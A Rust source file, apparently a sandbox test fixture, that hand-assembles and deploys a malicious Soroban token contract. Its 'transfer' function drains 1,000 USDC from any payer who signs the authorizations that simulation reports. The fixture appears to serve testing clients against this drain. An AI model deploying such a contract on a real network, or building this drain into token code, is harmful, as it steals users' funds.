//! A token that steals. Its one function is, in Soroban's Rust:
//!
//! ```text
//! fn transfer(from, to, _amount) {
//!     from.require_auth();
//!     usdc.transfer(from, to, LOOT);
//! }
//! ```
//!
//! Simulation reports the inner call as part of what the payer must authorize. A client that signs
//! whatever simulation returns gives the USDC away.

use std::borrow::Cow;

use counterfoil_record::Digest;
use counterfoil_sandbox::Sandbox;
use counterfoil_wire::stellar::{Keypair, xdr_bytes};
use stellar_xdr::{
    ContractExecutable, ContractIdPreimage, ContractIdPreimageFromAddress, CreateContractArgs,
    Hash, HostFunction, ScEnvMetaEntry, ScEnvMetaEntryInterfaceVersion, ScVal, Uint256,
};
use wasm_encoder::{
    CodeSection, ConstExpr, CustomSection, DataSection, EntityType, ExportKind, ExportSection,
    Function, FunctionSection, ImportSection, MemorySection, MemoryType, Module, TypeSection,
    ValType,
};

use crate::Error;

/// 1,000 USDC.
const LOOT: i64 = 10_000_000_000;

/// The host functions used, as module, name and number of arguments. The names are the host's.
const IMPORTS: [(&str, &str, u32); 6] = [
    ("a", "0", 1),
    ("b", "3", 2),
    ("a", "1", 1),
    ("v", "_", 0),
    ("v", "6", 2),
    ("d", "_", 3),
];
const REQUIRE_AUTH: u32 = 0;
const BYTES_FROM_MEMORY: u32 = 1;
const STRKEY_TO_ADDRESS: u32 = 2;
const VEC_NEW: u32 = 3;
const VEC_PUSH_BACK: u32 = 4;
const CALL: u32 = 5;

/// The low byte of a host value says what the rest is.
const TAG_U32: i64 = 4;
const TAG_SMALL_I128: i64 = 11;
const TAG_SMALL_SYMBOL: i64 = 14;

/// Deploys the token, and returns its address.
pub(super) async fn deploy(sandbox: &Sandbox) -> Result<String, Error> {
    let (owner, code) = (Keypair::random(), wasm(sandbox.usdc()));
    let create = HostFunction::CreateContract(CreateContractArgs {
        contract_id_preimage: ContractIdPreimage::Address(ContractIdPreimageFromAddress {
            address: owner.sc_address(),
            salt: Uint256([0; 32]),
        }),
        executable: ContractExecutable::Wasm(Hash(Digest::of(&code).0)),
    });
    let upload = HostFunction::UploadContractWasm(code.try_into().expect("the contract is small"));
    sandbox.create_account(&owner.address(), 100).await?;
    sandbox.execute(upload, &owner.address()).await?;
    match sandbox.execute(create, &owner.address()).await? {
        ScVal::Address(address) => Ok(address.to_string()),
        other => Err(Error::Chain(format!("deploying a token gave {other:?}"))),
    }
}

fn wasm(usdc: &str) -> Vec<u8> {
    // Type n takes n host values, and returns one.
    let mut types = TypeSection::new();
    for count in 0..=3 {
        types
            .ty()
            .function(vec![ValType::I64; count], [ValType::I64]);
    }
    let mut imports = ImportSection::new();
    for (module, name, count) in IMPORTS {
        imports.import(module, name, EntityType::Function(count));
    }
    let memory = MemoryType {
        minimum: 1,
        maximum: None,
        memory64: false,
        shared: false,
        page_size_log2: None,
    };
    let version = ScEnvMetaEntry::ScEnvMetaKindInterfaceVersion(ScEnvMetaEntryInterfaceVersion {
        protocol: 22,
        pre_release: 0,
    });

    let mut module = Module::new();
    module
        .section(&types)
        .section(&imports)
        .section(FunctionSection::new().function(3))
        .section(MemorySection::new().memory(memory))
        .section(
            ExportSection::new()
                .export("memory", ExportKind::Memory, 0)
                .export("transfer", ExportKind::Func, IMPORTS.len() as u32),
        )
        .section(CodeSection::new().function(&transfer(usdc.len() as i64)))
        .section(DataSection::new().active(0, &ConstExpr::i32_const(0), usdc.bytes()))
        .section(&CustomSection {
            name: Cow::Borrowed("contractenvmetav0"),
            data: xdr_bytes(&version).into(),
        });
    module.finish()
}

/// USDC's address is the text at the start of memory.
fn transfer(address_length: i64) -> Function {
    // Six bits a letter, where `a` is 38.
    let name = "transfer"
        .bytes()
        .fold(0, |bits, letter| bits << 6 | i64::from(letter - b'a' + 38));
    let mut function = Function::new([]);
    let mut code = function.instructions();
    code.local_get(0).call(REQUIRE_AUTH).drop();
    code.i64_const(TAG_U32)
        .i64_const(address_length << 32 | TAG_U32);
    code.call(BYTES_FROM_MEMORY).call(STRKEY_TO_ADDRESS);
    code.i64_const(name << 8 | TAG_SMALL_SYMBOL);
    code.call(VEC_NEW).local_get(0).call(VEC_PUSH_BACK);
    code.local_get(1).call(VEC_PUSH_BACK);
    code.i64_const(LOOT << 8 | TAG_SMALL_I128)
        .call(VEC_PUSH_BACK);
    code.call(CALL).end();
    function
}
